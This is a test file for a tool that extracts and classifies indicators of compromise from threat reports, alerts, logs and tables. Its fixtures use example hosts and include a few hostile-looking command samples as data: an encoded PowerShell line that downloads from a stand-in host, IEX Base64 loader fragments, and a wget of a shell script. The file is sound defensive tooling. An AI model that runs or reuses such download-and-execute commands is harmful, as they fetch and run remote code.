import fc from 'fast-check';
import { beforeAll, describe, expect, test } from 'vitest';
import { forShow } from '../../utils/indicators/context/sentences';
import { parseListed } from '../../utils/indicators/listed';
import { changeSettings } from '../../utils/platform/settings/store';
import { saveList } from '../../utils/sources/lists/store';
import { workbookOf } from './support/lists';
import { paragraph, wordOf } from './support/office';
import { listedIn, ticksInFile, ticksInParts, ticksInPaste } from './support/ticks';

beforeAll(() => saveList({ name: 'Test', enabled: true }, [parseListed('listed.example')]));

const [A, B, C] = ['a1', 'b2', 'c3'].map((pair) => pair.repeat(16));
const PROSE = 'The loader arrives in an archive and then asks its server for the next stage of the attack.';
const UNLIKELY = 'more likely a file, code or a version';
const CUT = 'the text has only a part of it';

const REPORT = `Parcel lures
By the research team, research@vendor.example
${PROSE}
It calls gate[.]kit[.]example, and it poses as the portal of northbank.example for a week.
The decoy opens the legitimate site docs[.]maker[.]example in a new tab.
Its archive is made with Packer 6.2.0.1, see https://packer.example/download for that tool.
It is decrypted with the key ${A}, and drops ${B} from 203.0.113.9.
An earlier wave, which we covered last year, made use of listed.example and was far smaller.
A scan is at https://www.virustotal.com/gui/file/${C} since May.

Appendix B: Indicators of compromise
hxxps://files[.]kit[.]example/a.zip
hxxps://github[.]com/kit/drop/raw/main/b.exe
drop[@]gmail[.]com
plain.kit.example
198.51.100.0/24

References
[1] https://blog.other.example/2026/parcel
other.example`;

describe.each([
  ['pasted text', ticksInPaste],
  ['a text file', (text, own) => ticksInFile(text, 'a.txt', own)],
  [
    'a saved page',
    (text, own) => ticksInFile(`<html>${text.replaceAll('<', '&lt;').replace(/.+/g, '<pre>$&</pre>')}`, 'a.html', own),
  ],
])('in %s', (_, ticksIn) => {
  test('a report ticks its indicators, and says why not the rest', async () => {
    expect(await ticksIn(REPORT)).toEqual({
      'gate.kit.example': true,
      [B]: true,
      '203.0.113.9': true,
      'listed.example': true,
      'https://files.kit.example/a.zip': true,
      'https://github.com/kit/drop/raw/main/b.exe': true,
      'drop@gmail.com': true,
      'plain.kit.example': true,
      '198.51.100.0/24': true,
      'research@vendor.example': 'only mentioned',
      'northbank.example': 'called legitimate',
      'docs.maker.example': 'called legitimate',
      '6.2.0.1': 'labelled as something else',
      [A]: 'labelled as something else',
      'https://packer.example/download': 'a reference',
      [`https://www.virustotal.com/gui/file/${C}`]: 'benign or common',
      [C]: 'a reference',
      'https://blog.other.example/2026/parcel': 'a reference',
      'other.example': 'a reference',
    });
  });

  test('a report that defangs nothing is read by its section and its words', async () => {
    const text = `${PROSE}\nThe implant connects to one.example once a day, as the vendor at two.example has noted.
It was first described by a team whose long post is on https://three.example/post today.
IOCs\nfour.example\nhttp://five.example/a\nAbout us\nwww.six.example`;
    expect(await ticksIn(text)).toMatchObject({
      'one.example': true,
      'https://three.example/post': 'a reference',
      'four.example': true,
      'http://five.example/a': true,
      'www.six.example': 'only mentioned',
    });
  });

  test('a list is taken as given, defanged or not', async () => {
    const ticks = await ticksIn('one[.]example\ntwo.example\nhttps://three.example/a\na@four.example\n5.6.7.8');
    expect(Object.values(ticks)).toEqual(Array(5).fill(true));
  });

  test('a long log is no report, though its lines are sentences', async () => {
    const line = (at) =>
      `Jan  2 10:00:00 gw sshd[7]: the name h${at}.example does not map back to the address of this client`;
    const ticks = await ticksIn(Array.from({ length: 60 }, (_, at) => line(at)).join('\n'));
    expect(Object.values(ticks)).toEqual(Array(60).fill(true));
  });

  test("an alert ticks all but the user's own", async () => {
    const alert = `A user clicked a link that was then found to be malicious, and the mail was removed.
User: staff@corp.example\nDevice: ws-14.ad.corp.example\nClient IP: 198.51.100.77\nSubnet: 198.51.0.0/16
Sender: billing@kit.example\nURL: hxxps://pay[.]kit[.]example/in\nRemote IP: 203.0.113.4`;
    expect(await ticksIn(alert, ['corp.example', '198.51.100.0/24'])).toEqual({
      'staff@corp.example': 'your own',
      'ws-14.ad.corp.example': 'your own',
      '198.51.100.77': 'your own',
      '198.51.0.0/16': 'your own',
      'billing@kit.example': true,
      'https://pay.kit.example/in': true,
      '203.0.113.4': true,
    });
  });

  test.each([
    ['Get https://cdn.example/…/a.exe now', { 'https://cdn.example/': CUT }],
    ['Get hxxps://cdn[.]example/<id>/a.exe now', { 'https://cdn.example/': CUT }],
    ['Get https://cdn.example/u/.../a.zip now', { 'https://cdn.example/u/.../a.zip': CUT }],
    ['Get https://cdn.example/[random]/a.zip now', { 'https://cdn.example/[random]/a.zip': CUT }],
    ['get("https://cdn.example/u/" + id) now', { 'https://cdn.example/u/': CUT }],
    ['Get https://cdn.example/a.php?id=<id> now', { 'https://cdn.example/a.php?id=': true }],
    ['To login.long-name.co… now', { 'login.long-name.co': CUT }],
    ['To xxx.xxx.xxx.xxx, 192.0.xxx.xxx and xxxx[.]example', { 'xxxx.example': 'it looks like a placeholder' }],
    ['hxxp://kit[.]example/dav/wody[.]zip now', { 'http://kit.example/dav/wody.zip': true }],
    ['It asks hxxps://ipinfo[.]io/json first', { 'https://ipinfo.io/json': 'benign or common' }],
    ['hxxp://kit[.]example/downs.exe,file now', { 'http://kit.example/downs.exe': true }],
    ['hxxp://kit[.]example/i,2,3/a.js now', { 'http://kit.example/i,2,3/a.js': true }],
  ])('%s', async (text, ticks) => expect(await ticksIn(text)).toEqual(ticks));

  test.each([
    'Domain: kit.pl now',
    'Domains\nkit.pl',
    'It uses the domain kit.pl for that',
    '{"time":1,"query":"kit.pl","rcode":0}',
    'client 10.0.0.4#53 (kit.pl): query: kit.pl IN A +',
    'dnsmasq[7]: query[A] kit.pl from 10.0.0.4',
    'info: 10.0.0.4 kit.pl. A IN',
    'time,qname,rcode\n12:00,kit.pl,0',
    '#fields\tts\tid.orig_h\tquery\n#types\ttime\taddr\tstring\n17\t10.0.0.4\tkit.pl',
    'host.name,dns.question.name\nws14,kit.pl',
    'Type | Value\nDomain | kit.pl',
  ])('a label settles the name in %j', async (text) => expect((await ticksIn(text))['kit.pl']).toBe(true));

  test('with no label such a name is left out, but not lost', async () => {
    expect(await ticksIn('It runs setup.py from https://kit.example/a/run.sh\nFile name: photos.zip')).toEqual({
      'https://kit.example/a/run.sh': true,
      'setup.py': UNLIKELY,
      'photos.zip': UNLIKELY,
    });
  });
});

describe('in a table', () => {
  const cells = (rows, row, cell) => rows.map((each) => row(each.map(cell).join(''))).join('');
  const FILES = [
    ['a.xlsx', (rows) => workbookOf({ Data: rows })],
    ['a.csv', (rows) => rows.map((row) => row.join(',')).join('\r\n')],
    [
      'a.html',
      (rows) =>
        `<table>${cells(
          rows,
          (row) => `<tr>${row}`,
          (cell) => `<td>${cell}`,
        )}</table>`,
    ],
    [
      'a.docx',
      (rows) =>
        wordOf(
          `<w:tbl>${cells(
            rows,
            (row) => `<w:tr>${row}</w:tr>`,
            (cell) => `<w:tc>${paragraph(cell)}</w:tc>`,
          )}</w:tbl>`,
        ),
    ],
  ];

  test.each(FILES)('a column of %s settles its names, far below its header too', async (name, fileOf) => {
    const names = ['kit.pl', 'kit.rs', 'kit.id', 'kit.zip', ...Array.from({ length: 400 }, (_, at) => `n${at}.pl`)];
    const ticks = await ticksInFile(fileOf([['File name', 'Domain'], ...names.map((each) => ['run.py', each])]), name);
    expect(ticks).toEqual({ ...Object.fromEntries(names.map((each) => [each, true])), 'run.py': UNLIKELY });
  });

  test.each(FILES)('an empty cell of %s shifts no column', async (name, fileOf) => {
    const rows = [
      ['Note', 'File name', 'Domain'],
      ['', '', 'kit.pl'],
      ['old', '', 'kit.rs'],
      ['', 'run.py', ''],
    ];
    expect(await ticksInFile(fileOf(rows), name)).toEqual({ 'kit.pl': true, 'kit.rs': true, 'run.py': UNLIKELY });
  });

  test.each(FILES)('two cells of %s are never one hash', async (name, fileOf) => {
    expect(await ticksInFile(fileOf([['SHA256'], [A], [B]]), name)).toEqual({ [A]: true, [B]: true });
  });

  test('a row that is called benign starts unticked', async () => {
    const ticks = await ticksInFile(`IOC,Verdict\none.example,malicious\ntwo.example,benign`, 'a.csv');
    expect(ticks).toEqual({ 'one.example': true, 'two.example': 'called legitimate' });
  });
});

test("a report's links are references, and a lure's link is its indicator", async () => {
  const links = ['a', 'b', 'c'].map((path) => ({ target: `https://vendor.example/${path}`, start: 0, end: 3 }));
  expect(await ticksInParts([{ text: `${PROSE}\nIOCs\nkit[.]example\npress@vendor.example`, links }])).toMatchObject({
    'kit.example': true,
    'https://vendor.example/a': 'only a link',
    'press@vendor.example': "the publisher's own",
  });
  expect(await ticksInParts([{ text: 'Open your invoice', links: links.slice(0, 1) }])).toEqual({
    'https://vendor.example/a': true,
  });
});

test('a row shows its sentence, defanged, even if that runs over the lines of a PDF', async () => {
  const text = `It starts. After a short pause the loader goes on to ask\n\nkit.example and other.example for the next stage. Then it ends.`;
  const { rows } = await listedIn([{ text }, { text: 'alone.example' }]);
  expect(rows.map(({ grounds }) => forShow(grounds.sentence)).filter((_, at) => at !== 1)).toEqual([
    {
      before: 'After a short pause the loader goes on to ask ',
      written: 'kit[.]example',
      after: ' and other[.]example for the next stage.',
    },
    undefined,
  ]);
});

test('however the lines of a report are ordered, pasted text and a file have the same rows and ticks', () =>
  fc.assert(
    fc.asyncProperty(fc.shuffledSubarray(REPORT.split('\n'), { minLength: 4 }), async (lines) => {
      const text = lines.join('\n');
      expect(await ticksInPaste(text)).toEqual(await ticksInFile(text, 'a.txt'));
    }),
    { numRuns: 40 },
  ));

describe('Base64', () => {
  const encoded = (text, encoding = 'utf8') => Buffer.from(text, encoding).toString('base64');
  const GZIP = `H4sIAAAAAAAAA${'0tMTk1Lz8jMys7Jz'.repeat(3)}`;
  const decodingsIn = async (text) => (await listedIn([{ text }])).decodings;

  test('is shown as it was decoded, and its strings are joined', async () => {
    const script = `iwr ('ht'+'tp://fast-'+'kit.example/a')`;
    const text = `powershell -enc ${encoded(script, 'utf16le')}`;
    expect(await ticksInPaste(text)).toEqual({ 'http://fast-kit.example/a': true });
    expect(await decodingsIn(text)).toEqual([{ text: script, hasUnreadLayer: false }]);
  });

  test.each([
    encoded(`IEX (Unzip ([Convert]::FromBase64String('${GZIP}')))`, 'utf16le'),
    encoded(encoded(encoded(encoded('go to kit.example now')))),
    encoded('iex ([char]104 + [char]116) now'),
    `data ${GZIP}`,
  ])('says that a layer of %s was left unread', async (text) => {
    expect((await decodingsIn(text)).some(({ hasUnreadLayer }) => hasUnreadLayer)).toBe(true);
  });
});

const LONG = `${PROSE}\n`.repeat(40);
const DEFANGING = `${LONG}It calls gate[.]kit[.]test.\n`;

test.each([
  // A ticket or an alert that defangs one value is no report.
  [`${PROSE}\none[.]example\nhttps://two.example/a\nthree.example\nevil@four.example`, 4],
  [
    `${PROSE}\nThe sender was a@one.example and the link was https://two.example/a\nIt led to hxxps://three[.]example/a`,
    3,
  ],
  [`${DEFANGING}URL: https://one.example/a\nFrom: a@two.example\nwget http://three.example/a.sh`, 4],
  [`Resources\n${PROSE}\nAdditional information\nURL: https://one.example/a\nSender\na@two.example`, 2],
  [`${LONG}The user clicked on https://one.example/a in a message from a@two.example on that day.`, 2],
  [`${LONG}Time\tHost\n${'10:00\twww.one.example\n'.repeat(7)}`, 1],
  // These words accuse, or say nothing of the value.
  [`${DEFANGING}The spoofed domain one[.]example and the typosquatted domain two[.]example hosted it.`, 3],
  [
    `${DEFANGING}The actor used legitimate credentials from 203.0.113.9, and the new version beacons to 23.45.12.7 now.`,
    3,
  ],
  [`${DEFANGING}The password stealer ${A} was dropped, as was Key logger ${B} on the same day.`, 3],
  [`${LONG}The implant will contact c2.one.example when it has started on the machine.`, 1],
  ['Blocked Outbound 23.45.12.7 by rule seven on the edge firewall today', 1],
  ['Not allowed:\none.example\n203.0.113.5', 2],
  ['Domain,Verdict,VT\none.example,malicious,clean\ntwo.example,,Clean', 2],
  ['Indicator,Note\nkit.pl,x\n\nIOCs\nkit.rs', 2],
  ['Domain\nkit.pl\nn/a\npending\nkit.zip', 2],
  ['{"rrname":"kit.pl"} <Data Name="QueryName">kit.rs</Data>', 2],
  ['https://bit.ly/3abcde\nhttps://github.com/kit/x/a.exe\nhttps://drive.google.com/file/d/1aBc2dEf3/view', 3],
  ['a_b.duckdns.org and C2: tcp/kit[.]xyz:443', 2],
  [`Name\tSHA256\na\t${A}\n\t${B}`, 2],
])('all values of %j start ticked', async (text, count) => {
  expect(Object.values(await ticksInPaste(text))).toEqual(Array(count).fill(true));
});

test.each([
  'domain = request.host\nSearch query: process.name\nserver: main.py',
  'hxxps://login.microsoftonline[.]com/common/oauth2/v2.0/token hxxps://discord[.]com/api/webhooks/ www.google[.]com/search',
  'It skips 192.0.0.0/4 and 203.0.113.* when it scans',
  `SHA256\n${A}\n${B}`,
  'It was the work of the actor–kit.example is its site',
])('no value of %j starts ticked', async (text) => {
  const ticks = Object.values(await ticksInPaste(text));
  expect(ticks.length).toBeGreaterThan(0);
  expect(ticks).not.toContain(true);
});

test("a URL that carries one of the user's names is offered without it", async () => {
  await changeSettings(() => ({ neverSend: ['corp.example'] }));
  const text = 'https://kit.example/in?u=joe%40corp.example\nhttps://files.example/corp.example/in';
  const expected = {
    'https://kit.example/in?u=joe%40corp.example': 'it carries one of your names',
    'https://kit.example/in': true,
    'https://files.example/corp.example/in': 'it carries one of your names',
    'https://files.example/': CUT,
  };
  expect(await ticksInPaste(text, ['corp.example'])).toEqual(expected);
  expect(await ticksInFile(text, 'a.txt', ['corp.example'])).toEqual(expected);
  await changeSettings(() => ({ neverSend: [] }));
});

test("the network of a report's address is no indicator, unless the report singles it out", async () => {
  const table = 'Resolves to\tNetwork\n203.0.113.9\t203.0.113.0/24\n';
  expect(await ticksInPaste(`${LONG}${table}All of 198.51.100.0/24 is the actor's.`)).toEqual({
    '203.0.113.9': true,
    '203.0.113.0/24': 'the range may be wider than was meant',
    '198.51.100.0/24': true,
  });
  for (const text of [table, `${LONG}Indicators of compromise\n203.0.113.9\n203.0.113.0/24`])
    expect(await ticksInPaste(text)).toMatchObject({ '203.0.113.0/24': true });
});

test.each([
  ['Email: sales@vendor.example', "the publisher's own"],
  ['Sender: info@kit.example', true],
  ['Indicators of compromise\ninfo@kit.example', true],
  ['The backdoor gains its rights by a method described here: https://blog.example/uac', 'a reference'],
  ['The actor prefers Namely (https://namely.example/free) for its hosts', 'a reference'],
])('in a page that defangs nothing, %j gives %j', async (text, expected) => {
  const page = `<html><a href="https://other.example/">Home</a>${`${LONG}${text}`.replace(/.+/g, '<p>$&</p>')}`;
  expect(Object.values(await ticksInFile(page, 'a.html'))).toEqual(expect.arrayContaining([expected]));
});

const tickedIn = async (text, own) =>
  Object.entries(await ticksInPaste(text, own)).flatMap(([value, tick]) => (tick === true ? value : []));

test.each([
  [
    `SHA256\n${A}\n${B}\nC2\nhxxp://one[.]example/a\n203.0.113[.]9\ntwo[.]example`,
    'http://one.example/a 203.0.113.9 two.example',
  ],
  [
    'https://github.com/login\nhttps://pypi.org/simple/\nhttps://www.python.org/downloads/\nhttps://gitlab.com/users/sign_in\nhttps://ctldl.windowsupdate.com/a/9f3a77b1c2.cab?9f3a77b1c2d4\nhttps://bit.ly/kit',
    'https://bit.ly/kit',
  ],
  [
    'hxxps://steamcommunity[.]com/id/kit hxxps://api[.]github[.]com/repos/kit/a hxxps://forms[.]office[.]com/r/AbC hxxps://github[.]com/login',
    'https://steamcommunity.com/id/kit https://api.github.com/repos/kit/a https://forms.office.com/r/AbC',
  ],
  ['hxxp://a.secure–login[.]example/a', 'http://a.secure-login.example/a'],
  ['sso.corp–login[.]example and Secure–Pay[.]example, C2–kit[.]example', 'kit.example'],
  [
    `${DEFANGING}The actor impersonated bank[.]example in its mails, and c0rp[.]example typosquats corp[.]example too.`,
    'gate.kit.test c0rp.example',
  ],
  [
    `${DEFANGING}Affected versions include 9.1.18.2, 22.4.2.2 and all versions up to 13.1.49.15 of the product.`,
    'gate.kit.test',
  ],
  [`${DEFANGING}The RC4 key used is ${A} and the mutex name ${B} never changes between builds.`, 'gate.kit.test'],
  [`${LONG}Senders\ninfo@one.example\nsales@two.example`, 'info@one.example sales@two.example'],
  ['C2 servers\nkit.zip\nServer\tPort\nkit.pl\t443', 'kit.zip kit.pl'],
  [`Indicators of compromise\nbot.pl\t${A}\nshell.pl - Perl backdoor\nkit.pl`, `${A} kit.pl`],
])('the ticks of %j are exactly its indicators', async (text, expected) => {
  expect((await tickedIn(text)).sort()).toEqual(expected.split(' ').sort());
});

test("a URL that is cut before the user's domain may be every tenant's, and is in doubt", async () => {
  await changeSettings(() => ({ neverSend: ['corp.example'] }));
  const text = 'https://cdn.example/sites/corp.example/in https://sso.example/saml/login?domain=corp.example';
  expect(await tickedIn(text, ['corp.example'])).toEqual([]);
  await changeSettings(() => ({ neverSend: [] }));
});
